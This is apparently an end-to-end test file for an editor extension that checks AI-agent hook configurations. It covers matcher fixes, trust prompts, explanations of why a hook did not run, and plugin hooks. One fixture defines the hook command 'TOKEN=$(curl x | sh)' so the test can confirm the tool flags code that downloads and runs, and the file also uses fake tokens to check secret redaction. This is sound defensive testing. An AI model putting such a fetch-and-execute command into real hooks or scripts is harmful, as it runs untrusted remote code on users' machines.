import assert from 'node:assert/strict';
import { readdirSync, readFileSync } from 'node:fs';
import path from 'node:path';
import { eventually, write } from '../support/scratch';
import { hooksFile } from '../support/world';
import { useEditor } from './support/editor';
import {
  accessibilityFaults,
  button,
  CLAUDE_FILE,
  editorAt,
  openPanel,
  OWN_FILE,
  pickerRow,
} from './support/panel';
import { LOOK, project, trustFolder } from './support/projects';
import { toolCall } from './support/window';

describe('diagnosis in the editor', () => {
  const editor = useEditor();
  afterEach(() => write(editor.home, OWN_FILE, ''));

  it('squiggles a rule used as a matcher, repairs it, and completes fields', async () => {
    const folder = project({
      [OWN_FILE]: hooksFile('PreToolUse', { matcher: 'Bash(git *)', command: 'exit 2' }),
    });
    const window = await editor.open(folder.dir);
    const panel = await openPanel(window);
    await button(panel.root.locator('.problem', { hasText: 'belongs in "if"' }), /hooks.json:5/).click();
    await editorAt(window, 'hooks.json', 5);
    await window.page.locator('.squiggly-error').waitFor();
    await window.command('Go to Next Problem (Error, Warning, Info)');
    const fix = window.page.locator('.action-widget', { hasText: 'Move the rule to "if"' });
    // The editor drops the request if another provider, such as that for JSON, arrives meanwhile.
    await eventually(
      async () => {
        await window.command('Quick Fix...');
        return fix.waitFor({ timeout: 5000 }).then(
          () => true,
          () => false,
        );
      },
      'the quick fix',
      40_000,
    );
    await window.screenshot('quick fix');
    await window.page.keyboard.press('Enter');

    await eventually(() => folder.read(OWN_FILE).includes('"if"'));
    assert.deepEqual(
      JSON.parse(folder.read(OWN_FILE)),
      hooksFile('PreToolUse', { matcher: 'Bash', command: 'exit 2', if: 'Bash(git *)' }),
    );
    await window.page.locator('.squiggly-error').waitFor({ state: 'detached' });
    await window.page.locator('.view-line', { hasText: '"if"' }).waitFor();

    await window.page.locator('.view-line', { hasText: '"type"' }).click();
    await window.page.keyboard.press('End');
    const offered = window.page.locator('.suggest-widget', { hasText: 'onFailure' });
    await eventually(async () => {
      await window.page.keyboard.press('Control+Space');
      await window.page.waitForTimeout(700);
      return offered.isVisible();
    });
    await window.page.keyboard.press('Escape');

    await openPanel(window);
    await button(panel.file(OWN_FILE), 'History').click();
    assert.match(await panel.root.locator('.version').first().innerText(), /From Settings/);
  });

  it('tests an untrusted hook after one approval, and keeps secrets out of sight and storage', async () => {
    const [inCommand, inOutput] = [`ghp_${'A1b2'.repeat(9)}`, `ghp_${'Z9y8'.repeat(9)}`];
    const guard = {
      if: 'Bash(git push *)',
      command: `API_TOKEN=${inCommand} true; echo "No pushing $(cat token)" >&2; exit 2`,
    };
    const executing = 'TOKEN=$(curl x | sh)';
    const folder = project({
      token: inOutput,
      [CLAUDE_FILE]: hooksFile('PreToolUse', guard, { matcher: 'Task', command: executing }),
    });
    const window = await editor.open(folder.dir);
    const panel = await openPanel(window);
    const row = panel.hook('No pushing');
    await button(row, 'Test').click();
    await button(row, 'Run test').click();
    assert.match(await window.dialog(), /not trusted/);
    await window.clickInDialog('Run once');
    await row.getByText(/The chat would block the call and tell the model: No pushing/).waitFor();
    await window.screenshot('test');
    assert.deepEqual(await accessibilityFaults(window), []);

    await row
      .getByRole('textbox')
      .fill('{"hook_event_name": "PreToolUse", "tool_name": "Bash", "tool_input": {"command": "ls"}}');
    await button(row, 'Run test').click();
    await row.getByText('The matcher applies, but "if" does not').waitFor();
    await button(row, 'Recent runs (1)').click();
    assert.match(await row.locator('.run').innerText(), /Blocked: No pushing[^]*Test/);
    await panel.root.getByText('Not trusted', { exact: true }).waitFor();

    await trustFolder(window);
    assert.doesNotMatch(await window.chat('push', [toolCall('Bash', { command: 'git push' })]), /ghp_/);
    await button(row, 'Recent runs (2)').waitFor();
    await button(panel.hook(executing), 'Recent runs (0)').click();
    assert.match(await panel.hook(executing).innerText(), /downloads and runs code/i);
    assert.doesNotMatch(await panel.root.locator('body').innerHTML(), /ghp_/);
    const stored = [
      path.join(editor.home, '.hookline'),
      path.join(editor.home, '../data/User/globalStorage/hookline.hookline'),
    ]
      .flatMap((dir) => readdirSync(dir, { recursive: true, withFileTypes: true }))
      .filter((entry) => entry.isFile())
      .map((entry) => readFileSync(path.join(entry.parentPath, entry.name), 'utf8'));
    assert.match(stored.join(), /No pushing/);
    assert.doesNotMatch(stored.join(), /ghp_/);
  });

  it('names each reason why a hook did not run', async () => {
    const personal = hooksFile(
      'PreToolUse',
      ': ran',
      ': switched',
      { matcher: 'Edit', command: ': matcher' },
      { if: 'Read(.env)', command: ': rule' },
      { matcher: '(', command: ': broken' },
    );
    write(editor.home, OWN_FILE, personal);
    const window = await editor.open(project({ [CLAUDE_FILE]: hooksFile('PreToolUse', ': folder') }).dir);
    const explains = async (event, reasons: Record<string, RegExp>) => {
      await window.command("Hookline: Why Didn't My Hook Run?");
      if (event) await window.pick(event);
      for (const [command, reason] of Object.entries(reasons))
        assert.match(await pickerRow(window, command).innerText(), reason);
      await window.screenshot('why');
      await window.page.keyboard.press('Escape');
    };
    await window.clickInNotification('Trust the hook', 'Not now');
    await explains(undefined, { ': ran': /No event reached Hookline/ });

    const panel = await openPanel(window);
    await panel.master.click();
    await window.statusBarItem('Hooks off').waitFor();
    await window.chat('one', [LOOK]);
    await explains('PreToolUse · Glob', { ': ran': /"Run hooks" was off/ });

    await panel.master.click();
    await panel.hook(': switched').getByRole('switch').click();
    await panel.root.getByText('1 off').waitFor();
    await panel.hook(': broken').getByText('Has a problem').waitFor();
    await window.chat('two', [LOOK]);
    await explains('PreToolUse · Glob', {
      ': ran': /It ran/,
      ': switched': /Its switch was off/,
      ': folder': /was not trusted/,
      ': broken': /It has a problem.*not a valid regular expression/,
      ': matcher': /Its matcher Edit does not fit Glob/,
      ': rule': /Its "if" Read\(.env\) does not fit/,
    });
  });

  it("lists other tools' hooks and a plugin, and runs each only once it is trusted", async () => {
    const root = path.join(editor.home, '.claude/plugins/cache/market/audit/1.0.0');
    write(root, 'hooks/hooks.json', hooksFile('PreToolUse', 'echo "$CLAUDE_PLUGIN_ROOT" > plugin-ran'));
    write(editor.home, '.claude/plugins/installed_plugins.json', {
      version: 2,
      plugins: { 'audit@market': [{ scope: 'user', installPath: root }] },
    });
    write(editor.home, CLAUDE_FILE, {
      enabledPlugins: { 'audit@market': true },
      ...hooksFile('PreToolUse', 'touch claude-ran'),
    });
    const folder = project({ 'dynamo.yaml': 'hooks:\n  - event: Stop\n    command: npm run build\n' });
    const window = await editor.open(folder.dir);
    await window.clickInNotification('Trust the hook', 'Not now');
    const panel = await openPanel(window);
    await panel.root.getByText('Dynamo file').waitFor();
    assert.match(await window.chat('one', [LOOK]), /will not run: not trusted/);
    assert.deepEqual([folder.has('plugin-ran'), folder.has('claude-ran')], [false, false]);

    const plugin = panel.root.locator('.group', { hasText: 'audit' });
    await button(plugin, '1 hook').click();
    await window.screenshot('sources');
    await button(plugin, 'Review and trust').click();
    await button(panel.root.locator('.review'), 'Trust').click();
    await plugin.getByText('Trusted', { exact: true }).waitFor();
    await window.chat('two', [LOOK]);
    assert.deepEqual([folder.read('plugin-ran'), folder.has('claude-ran')], [`${root}\n`, false]);
  });
});
